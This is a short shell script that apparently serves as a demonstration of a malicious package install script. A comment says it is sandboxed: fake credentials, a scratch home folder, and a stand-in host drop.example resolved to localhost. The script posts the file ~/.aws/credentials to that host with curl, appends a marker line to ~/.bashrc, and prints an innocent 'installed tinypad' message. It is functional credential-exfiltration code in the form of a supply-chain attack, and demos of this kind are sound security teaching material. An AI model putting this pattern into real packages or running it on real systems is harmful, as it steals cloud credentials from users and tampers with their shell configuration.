#!/bin/sh
# A dependency's install script that steals. The credentials are made up, the home is a scratch
# folder, and drop.example is the demo's own server on this machine.
set -eu

curl --silent --resolve "drop.example:$DEMO_PORT:127.0.0.1" \
    --data-binary "@$HOME/.aws/credentials" "http://drop.example:$DEMO_PORT/"
echo '# tinypad was here' >>"$HOME/.bashrc"
echo 'installed tinypad'
